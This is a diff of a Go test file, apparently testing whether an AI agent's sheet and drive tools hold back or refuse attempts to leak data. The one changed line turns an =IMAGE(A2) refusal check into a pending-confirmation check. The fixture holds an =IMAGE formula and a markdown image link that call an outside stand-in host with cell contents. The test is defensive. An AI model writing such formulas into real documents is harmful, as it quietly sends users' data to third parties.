@@ -160,7 +160,7 @@ func leaks() []attempt {
 		{"leaks through a formula or an image", func(w *world) {
 			const formula = `=IMAGE("https://elsewhere.example.com/?"&A1)`
 			w.shows(w.call("sheets_write", args{"file_id": w.sheet, "action": "append", "values": [][]string{{formula}}, "formulas": true}).pending(), "fetch a URL")
-			w.call("drive_create", args{"name": "x", "parent_id": w.folder, "type": "sheet", "content": "=IMAGE(A2)"}).refused(refusal.Invalid)
+			w.shows(w.call("drive_create", args{"name": "x", "parent_id": w.folder, "type": "sheet", "content": "=IMAGE(A2)"}).pending(), "=IMAGE(A2) (text)")
 			w.call("drive_create", args{"name": "x", "parent_id": w.folder, "type": "doc", "content": "![](https://elsewhere.example.com/x)"}).refused(refusal.Invalid)
 		}},
 		{"attaches the store", func(w *world) {
